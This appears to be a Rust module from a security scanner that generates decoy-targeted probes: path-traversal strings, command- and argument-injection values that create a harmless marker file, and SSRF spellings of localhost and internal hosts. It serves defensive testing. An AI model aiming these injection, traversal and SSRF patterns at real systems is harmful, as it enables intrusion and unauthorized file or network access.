//! The hostile values that aim at a decoy: paths, commands, options and addresses.

use super::reach::Reached;
use crate::evidence::internal_decoy::{self, NAME, PORT, REDIRECTOR};
use crate::package::seed::{BARE_NAME, DECOY, FILE_LINK, FOLDER_LINK, Layout};
use crate::scan::tool::Operation;

/// Enough steps to reach the root from any folder that a server joins a name to.
const CLIMB: &str = "../../../../../../../..";

/// Ways to the file `name` in a decoy, spelled like the path `working`.
pub fn paths(layout: &Layout, working: &str, name: &str, operation: Operation) -> Vec<String> {
    let name = if name.is_empty() { crate::package::seed::SAMPLE_FOLDER } else { name };
    let scheme = if working.starts_with("file://") { "file://" } else { "" };
    let is_relative = scheme.is_empty() && !working.starts_with('/');
    let inside = if is_relative { String::new() } else { format!("{scheme}{}/", layout.home()) };
    let mut paths =
        vec![format!("{scheme}{DECOY}/{name}"), format!("{inside}{CLIMB}{DECOY}/{name}")];
    if !is_relative && scheme.is_empty() {
        paths.push(format!("{CLIMB}{DECOY}/{name}"));
    }
    paths.push(doubled(&paths[1]));
    paths.extend(layout.sibling().map(|sibling| match sibling.rsplit_once('/') {
        Some((_, folder)) if is_relative => format!("../{folder}/{name}"),
        _ => format!("{scheme}{sibling}/{name}"),
    }));
    if layout.is_seeded() {
        paths.push(format!("{inside}{FOLDER_LINK}/{name}"));
        // Removing the link itself would be no escape, and would blind the later probes.
        if operation != Operation::Remove && name.contains('.') {
            paths.push(format!("{inside}{FILE_LINK}"));
        }
    }
    paths
}

/// A server may make a path of any name, and add an ending. The plain attempt comes first.
pub fn names(working: &str, reached: Reached) -> Vec<String> {
    let file = format!("{DECOY}/{BARE_NAME}");
    match () {
        () if working.starts_with("http") => vec![format!("file://{file}")],
        // It may still be read as a file if it looks like one.
        () if reached.is_only_sent() => vec![file],
        () if reached.file => {
            let climbing = format!("{CLIMB}{file}");
            vec![file, doubled(&climbing), climbing]
        }
        () => vec![file.clone(), format!("{CLIMB}{file}")],
    }
}

/// What becomes `path` when a server takes each `../` out of it once.
fn doubled(path: &str) -> String {
    path.replace("../", "....//")
}

/// The file that a command leaves as its harmless trace. Each `member` of a group has its own.
pub fn marker(member: Option<usize>) -> String {
    member.map_or(format!("{DECOY}/marker"), |number| format!("{DECOY}/marker-{number:03}"))
}

pub fn commands(working: &str, reached: Reached, marker: &str) -> Vec<String> {
    let touch = format!("touch {marker}");
    // Each of these works with no quotes around it, in single quotes and in double quotes.
    let mut attacks = vec![format!("{working}$({touch})'$({touch})'")];
    if reached.program {
        attacks.extend([
            format!("{working};{touch};#';{touch};#\";{touch};#"),
            format!("{working}`{touch}`'`{touch}`'"),
            format!("{working}|{touch}"),
            format!("{working}\n{touch}\n"),
            format!("--output={marker}"),
            format!("-o{marker}"),
            format!("-f{DECOY}/{BARE_NAME}"),
            format!("--upload-pack={touch}"),
            format!("{working} --output={marker}"),
        ]);
    }
    attacks
}

/// Ways to the internal decoy for a value that is joined to a service's address. The plain attempt comes first.
pub fn suffixes() -> [String; 2] {
    ["http://", "@"].map(|start| format!("{start}{}/{BARE_NAME}", internal_decoy::authority()))
}

/// Ways to the internal decoy, spelled like the address `working`. The plain attempts come first.
pub fn addresses(working: &str) -> Vec<String> {
    let (plain, named) = (internal_decoy::authority(), format!("{NAME}:{PORT}"));
    let rest = working.split_once("://").map(|(_, rest)| rest);
    let trusted = rest.unwrap_or(working).split('/').next().unwrap_or_default();
    let spellings = ["localhost", "2130706433", "0x7f.1", "0.0.0.0", "[::1]", "[::ffff:127.0.0.1]"];
    let mut places = vec![("http", plain.clone()), ("https", plain.clone())];
    places.extend([("http", named.clone()), ("https", named), ("https", REDIRECTOR.to_owned())]);
    places.extend(spellings.map(|host| ("http", format!("{host}:{PORT}"))));
    places.push(("http", format!("{trusted}@{plain}")));
    // For a check of the address's start.
    places
        .push(("https", format!("{}.{NAME}:{PORT}", trusted.split(':').next().unwrap_or(trusted))));
    let spell = |(scheme, place): (&str, String)| match rest {
        Some(_) => format!("{scheme}://{place}/{BARE_NAME}"),
        None => place,
    };
    let mut addresses: Vec<String> = places.into_iter().map(spell).collect();
    addresses.dedup();
    addresses
}
